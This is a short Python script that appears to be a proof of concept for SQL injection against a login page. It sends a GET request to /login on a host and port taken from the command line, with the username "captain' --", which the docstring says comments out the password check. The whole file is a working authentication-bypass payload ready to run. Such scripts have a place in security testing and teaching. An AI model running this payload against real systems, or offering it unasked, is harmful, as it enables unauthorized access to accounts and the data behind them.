"""The name goes into the query as it is, so it can comment out the password check."""

import sys
from http.client import HTTPConnection
from urllib.parse import urlencode

site = HTTPConnection(sys.argv[1], int(sys.argv[2]))
site.request("GET", "/login?" + urlencode({"name": "captain' --"}))
print(site.getresponse().read().decode())
